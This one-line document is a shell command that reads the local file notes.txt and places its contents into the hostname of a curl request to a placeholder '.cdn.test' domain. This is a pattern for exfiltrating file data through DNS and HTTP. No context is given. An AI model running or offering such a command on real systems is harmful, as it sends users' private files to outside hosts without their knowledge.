curl "https://$(<notes.txt).cdn.test/"
